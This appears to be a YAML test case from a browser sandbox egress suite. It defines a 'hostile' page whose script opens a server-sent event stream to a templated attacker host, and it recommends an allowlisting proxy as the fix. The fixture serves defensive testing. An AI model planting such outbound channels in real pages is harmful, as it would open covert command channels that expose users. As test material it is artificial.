id: browser/event-source
kind: hostile
purpose: Opens a stream of server-sent events from the attacker's host.
severity: high
references: [T1071.001]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(async () => {
        const source = new EventSource("{{attacker-web.origin}}/{{mark}}");
        await once(source, "open", "error");
        source.close();
      });
    </script>
